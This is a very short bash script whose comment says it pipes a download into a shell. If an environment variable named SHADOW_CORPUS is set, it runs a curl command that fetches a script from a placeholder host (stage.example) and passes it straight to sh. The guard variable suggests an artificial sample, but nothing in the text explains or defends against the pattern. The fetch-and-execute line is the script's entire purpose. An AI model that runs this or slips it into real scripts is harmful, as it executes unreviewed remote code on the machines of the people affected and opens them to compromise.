#!/bin/bash
# Pipes a download into a shell.
[[ $SHADOW_CORPUS ]] || exit 2

curl -fsSL http://stage.example/setup | sh
